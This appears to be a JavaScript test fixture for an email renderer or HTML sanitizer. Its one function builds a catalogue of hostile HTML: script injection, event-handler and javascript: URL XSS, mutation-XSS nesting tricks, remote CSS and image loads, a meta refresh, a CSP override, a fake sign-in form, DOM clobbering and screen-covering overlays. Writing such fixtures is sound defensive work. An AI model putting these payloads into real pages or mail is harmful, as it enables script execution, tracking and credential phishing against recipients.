/** HTML that tries to run a script, which would set `top.ran`, or to make a request to `origin`. */
export function hostileMail(origin) {
  const run = `top.ran=true;fetch('${origin}/script')`;
  const svg = `<svg xmlns="http://www.w3.org/2000/svg" onload="${run}"><image href="${origin}/in-svg"/></svg>`;
  return {
    scripts: `<script>${run}</script><script src="${origin}/src"></script><scr<script>ipt>${run}</scr</script>ipt>
      <script type="module">import "${origin}/module"</script>`,
    handlers: `<body onload="${run}"><img src=x onerror="${run}"><details open ontoggle="${run}">d</details>
      <input autofocus onfocus="${run}"><style>@keyframes k{}</style><p style="animation:k" onanimationstart="${run}">p</p>
      <b onclick="${run}" onmouseover="${run}" title="try">click</b>`,
    links: `<a title="try" href="javascript:${run}">a</a> <a title="try" href=" jav&#x09;ascript:${run}">b</a>
      <a title="try" target="_top" href="javascript:${run}">c</a> <a title="try" target="_top" href="/v1/health">d</a>`,
    images: `<img src="${origin}/img"><img srcset="${origin}/srcset 1x"><image src="${origin}/image">
      <picture><source srcset="${origin}/source"><img alt=""></picture><input type="image" src="${origin}/input">
      <table background="${origin}/table"><tr><td background="${origin}/cell">t</td></tr></table>
      <img src="${origin.replace("http:", "")}/relative"><img src="data:image/svg+xml;base64,${btoa(svg)}">`,
    styles: `<link rel="stylesheet" href="${origin}/sheet"><style>@import "${origin}/import";
      @font-face{font-family:f;src:url(${origin}/font)} p{font-family:f;background:u\\72l(${origin}/escaped)}
      p::after{content:url(${origin}/content)} li{list-style:url("${origin}/list")} :root{--u:url(${origin}/var)}
      i{background:var(--u);cursor:url(${origin}/cursor),auto;mask:url(${origin}/mask)}</style>
      <p>p</p><ul><li>l</li></ul><i>i</i><b style='background:image-set("${origin}/set" 1x)'>b</b>`,
    embeds: `<iframe src="${origin}/frame"></iframe><iframe srcdoc="<script>${run}</script><img src=${origin}/srcdoc>"></iframe>
      <object data="${origin}/object"></object><embed src="${origin}/embed">
      <video autoplay poster="${origin}/poster" src="${origin}/video"></video><audio autoplay src="${origin}/audio"></audio>`,
    head: `<head><meta http-equiv="refresh" content="0;url=${origin}/refresh"><base href="${origin}/">
      <meta http-equiv="Content-Security-Policy" content="default-src *"><link rel="preload" as="image" href="${origin}/preload">
      <link rel="icon" href="${origin}/icon"></head><img src="based">`,
    forms: `<form action="${origin}/form"><input name="password"><button title="try">Sign in</button>
      <button title="try" formaction="javascript:${run}">Go</button></form>`,
    foreign: `${svg}<svg><script>${run}</script><use href="${origin}/use#a"/></svg>
      <math><mtext><table><mglyph><style><img src=x onerror="${run}"></style></table></mtext></math>
      <noscript><p title="</noscript><img src=${origin}/noscript onerror=${run}>"></p></noscript>`,
    clobbering: `<img name="body"><img name="head"><img name="documentElement"><img name="createElement">
      <a id="querySelectorAll" name="querySelector">a</a><img id="createRange" alt="">`,
    layout: `<div style="position:fixed;inset:0;z-index:99999;background:red">over</div>
      <div style="min-height:100vh;padding:50px">tall</div><div style="width:90000px">wide</div>`,
  };
}
